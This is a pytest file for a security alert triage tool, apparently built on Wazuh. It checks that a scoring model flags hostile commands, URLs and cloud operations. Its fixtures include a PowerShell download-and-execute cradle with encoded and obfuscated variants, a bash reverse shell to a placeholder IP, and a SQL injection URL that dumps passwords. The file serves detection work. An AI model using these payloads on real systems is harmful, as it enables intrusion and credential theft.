import base64
import subprocess
import sys

import numpy as np
import pytest
from hypothesis import given
from hypothesis import strategies as st

from model.bundle import shipped_text_model
from model.knowledge import knowledge
from model.text import ODD_TEXT, SUSPICIOUS_TEXT, Kind, Text, TextModel, buckets, normalised, text_of
from model.training.text import Sample, fit_text_models
from tests.support import T0, WEB
from triage.scenarios import alerts
from wazuh_integration.event import Event
from wazuh_integration.parser import parse

CRADLE = "powershell -nop -w hidden -c IEX((new-object net.webclient).downloadstring('http://203.0.113.7/k'))"


def score(words, kind=Kind.COMMAND):
    return shipped_text_model().score(Text(kind, words))


def text_in(body):
    return text_of(parse(alerts.raised(body, WEB, T0)))


def test_an_alert_gives_its_command_or_url_or_operation():
    assert text_in(alerts.sudo("ann", "/bin/ls")) == (Kind.COMMAND, "/bin/ls")
    assert text_in(alerts.web_error("10.0.0.5", "/a?b")) == (Kind.URL, "/a?b")
    trail = {"source": "cloudtrail", "eventName": "StopLogging", "aws_account_id": "1"}
    stopped = alerts.event(80202, 3, "AWS Cloudtrail", "amazon aws aws_cloudtrail", integration="aws", aws=trail)
    assert text_in(stopped) == (Kind.OPERATION, "StopLogging")
    assert text_in(alerts.windows_logon("ann")) is None
    assert shipped_text_model().score(None) == 0


@pytest.mark.parametrize(
    ("kind", "hostile", "harmless"),
    [
        (Kind.COMMAND, CRADLE, r'"C:\Program Files\Viewer\viewer.exe" /open D:\studies\17'),
        (Kind.COMMAND, "bash -i >& /dev/tcp/198.51.100.4/53 0>&1", "systemctl restart haproxy"),
        (Kind.URL, "/a.php?n=2%27+UNION+SELECT+user,password+FROM+users--", "/portal/letters/2210?page=2"),
        (Kind.OPERATION, "DeleteTrail", "DescribeRouteTables"),
    ],
)
def test_the_shipped_model_tells_plain_cases_apart(kind, hostile, harmless):
    assert score(harmless, kind) < ODD_TEXT < score(hostile, kind)


@pytest.mark.parametrize(
    ("one", "other"),
    [
        (r"type C:\Users\ann\a_2024.txt", r"TYPE  c:\\users\\bernadette\\a_31.txt"),
        ("curl https://one.example/x 10.1.2.3", "curl https://two.test/x 198.51.100.77"),
        (r'"C:\Windows\System32\cmd.exe" /c reg.exe query HKEY_LOCAL_MACHINE\A', r"reg query hklm\a"),
        ("sudo /usr/bin/id {0b9c7e1a-55d2-4c1f-9a0e-7d1c2b3a4f5e}", "id {ffffffff-1111-2222-3333-444444444444}"),
    ],
)
def test_names_numbers_and_style_change_nothing(one, other):
    assert normalised(Text(Kind.COMMAND, one)) == normalised(Text(Kind.COMMAND, other))


def test_encoding_escapes_and_padding_do_not_hide_a_command():
    encoded = base64.b64encode(CRADLE.encode("utf-16-le")).decode()
    padding = " ; Get-Service Spooler | Format-Table Name,Status" * 60
    for disguised in (
        f"powershell -enc {encoded}",
        "^".join(CRADLE),
        padding + CRADLE + padding,
        " " * 99_999 + CRADLE,
    ):
        assert score(disguised) >= SUSPICIOUS_TEXT
    assert score(padding) < SUSPICIOUS_TEXT


@given(st.sampled_from(Kind), st.text(st.characters(), max_size=400))
def test_any_text_has_a_score_that_earlier_texts_do_not_change(kind, words):
    shipped = shipped_text_model()
    assert 0 <= score(words, kind) == TextModel(shipped.weights, shipped.lines).score(Text(kind, words)) <= 1


def test_a_low_score_gives_the_network_the_same_input_as_no_text():
    blank = knowledge(Event(), (), shipped_text_model().score(None))
    assert knowledge(Event(), (), 0.01) == knowledge(Event(), (), ODD_TEXT) == blank != knowledge(Event(), (), 0.3)


def test_the_hashes_that_stored_weights_depend_on_stay_the_same():
    assert [piece.tolist() for piece in buckets("id")] == [[20808, 69869, 193418, 203708, 204277]]


def test_a_fold_is_scored_by_a_model_that_has_not_seen_it():
    def word(rng):
        return "".join(rng.choice(list("ghijklmnopqrstuvwxyz"), 8))

    rng = np.random.default_rng(0)
    samples = [
        Sample(Text(kind, f"{marks[hostile]} {word(rng)} {word(rng)}"), hostile, "source", fold)
        for kind in Kind
        for fold, marks in enumerate([("tidy", "steal"), ("tidy", "steal"), ("tidy", "wreck")])
        for hostile in (False, True) * 60
    ]
    models, wreck = fit_text_models(samples), Text(Kind.COMMAND, "wreck")
    assert models.without[2].margin(wreck) < models.without[0].margin(wreck) / 10
    assert models.whole.score(wreck) >= SUSPICIOUS_TEXT
    harmless = [models.without[each.fold].score(each.text) for each in samples if not each.hostile]
    assert np.mean(np.array(harmless) >= ODD_TEXT) == pytest.approx(0.1, abs=0.02)


def test_scoring_needs_no_training_library():
    program = "import sys, model.bundle; model.bundle.load_bundle(); print({'sklearn', 'scipy'} & set(sys.modules))"
    assert subprocess.check_output([sys.executable, "-c", program], text=True) == "set()\n"
